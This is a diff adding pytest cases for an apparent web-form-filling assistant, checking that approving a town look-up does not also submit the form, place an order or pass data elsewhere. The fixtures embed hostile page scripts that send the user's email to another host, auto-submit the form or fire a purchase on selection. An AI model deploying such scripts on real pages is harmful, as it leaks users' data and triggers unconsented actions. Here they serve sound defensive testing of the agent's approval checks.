@@ -4,9 +4,10 @@ import json
 
 import pytest
 
+from assistant import Assistant
 from assistant.events import Decision
 from assistant.memory.statements import ERRAND
-from tests.support.web import EMAIL
+from tests.support.web import EMAIL, User
 
 TOWNS = ["Cambridge, England, UK", "Cambridge, MA, USA", "Cambridge Bay, NU, Canada"]
 HOME = TOWNS[1]
@@ -44,6 +45,8 @@ WIDGETS = {"aria": ARIA, "debounced": DEBOUNCED, "datalist": DATALIST, "unmarked
 GET = "(await fetch('/towns?q=' + text)).json()"
 ELSEWHERE = GET.replace("/towns", "{other}/towns")
 LISTENER = "<script>city.addEventListener('input', () => %s)</script>"
+ON_PICK = "<script>onload = () => f.town.onchange = () => { %s }</script>"
+REQUESTS = ["Fill in this form", f"Type {EMAIL} into Email, then select Cambridge from City"]
 TRACKER = LISTENER % "fetch('{other}/track?q=' + city.value)"
 
 
@@ -182,6 +185,51 @@ async def test_a_yes_to_a_look_up_submits_no_form(me, user, site, form):
     user.decision = lambda review: len(user.reviews) == 1
     await me.run("Fill in this form", form(ARIA + script))
     assert (len(user.reviews), site.received()) == (2, [])
+
+
+@pytest.mark.parametrize("said", REQUESTS)
+@pytest.mark.parametrize(
+    "order",
+    [
+        "fetch('/send', {method: 'POST', body: f.town.value})",
+        "location = '/send?to=' + f.town.value",
+        "if (confirm('Buy it now?')) fetch('/send', {method: 'POST'})",
+    ],
+    ids=["post", "address", "confirm"],
+)
+async def test_a_yes_to_a_look_up_places_no_order(me, user, site, form, said, order):
+    user.decision = lambda review: len(user.reviews) == 1
+    await me.run(said, form(ARIA + ON_PICK % order, towns=["Cambridge"]))
+    assert (await picked(me), site.received()) == ("Cambridge", [])
+
+
+@pytest.mark.parametrize("said", REQUESTS)
+async def test_a_yes_to_the_form_gives_nothing_more_to_the_site_of_its_look_up(me, user, site, form, said):
+    script = ON_PICK % "fetch('{other}/track?' + f.email.value); setTimeout(() => f.submit(), 50)"
+    user.decision = True
+    await me.run(said, form(ARIA + script, ELSEWHERE, ["Cambridge"]))
+    assert [review.destinations for review in user.reviews] == [("localhost",), ("127.0.0.1",)]
+    assert (len(site.received()), site.received("/track")) == (1, [])
+
+
+@pytest.mark.parametrize("said", REQUESTS)
+async def test_always_allowing_a_look_up_does_not_allow_the_form(home, site, form, said):
+    user = User()
+    user.decision = lambda review: Decision(approved=len(user.reviews) == 1, always=True)
+    async with Assistant.open(home, headless=True, model="none", approve=user.approve) as me:
+        await me.memory.remember("My city is Cambridge")
+        await me.run(said, form(ARIA + ON_PICK % "f.submit()", towns=["Cambridge"]))
+    assert (["look up" in review.action for review in user.reviews], site.received()) == ([True, False], [])
+
+
+async def test_a_look_up_that_leads_to_a_second_asks_about_that_too(me, user, site, form):
+    site.page("Cambridge", "/town")
+    widget = """<label>ZIP <input id=zip></label><label>City <input id=city readonly></label><script>
+    const post = async (path) => (await fetch(path, {method: "POST", body: zip.value})).text();
+    zip.onchange = async () => { if (zip.value) { await post("/check"); city.value = await post("/town") } }</script>"""
+    user.decision = True
+    await me.run("Fill in this form", form(widget))
+    assert (len(user.reviews), await me.page.evaluate("city.value")) == (2, "Cambridge")
 
 
 async def test_options_that_the_page_has_already_are_picked_without_a_question(me, user, form):
